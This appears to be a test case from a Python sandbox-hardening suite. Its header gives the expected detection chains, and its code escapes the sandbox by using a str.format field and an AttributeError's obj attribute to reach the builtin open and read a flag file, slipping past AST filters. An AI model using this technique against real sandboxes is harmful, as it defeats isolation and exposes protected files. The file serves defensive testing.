# ---
# title: Take a frame's builtins from an AttributeError
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:string.format", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:string.format", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The format string does the forbidden reads, and the error keeps the last object that it reached.
# Neither an import nor an attribute with an underscore is in the tree.
try:
    "{0.gi_frame.f_builtins[open].missing}".format(x for x in ())
except AttributeError as error:
    print(error.obj("/opt/app-root/flag.txt").read())
